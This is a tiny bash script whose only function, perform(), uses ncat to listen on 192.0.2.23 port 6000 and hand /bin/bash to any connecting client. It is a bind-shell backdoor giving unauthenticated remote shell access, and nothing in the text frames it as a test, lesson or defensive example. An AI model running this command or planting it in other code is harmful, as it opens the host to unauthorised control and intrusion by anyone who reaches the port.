#!/usr/bin/env bash

perform() {
  ncat --listen 192.0.2.23 6000 --exec "/bin/bash"
}
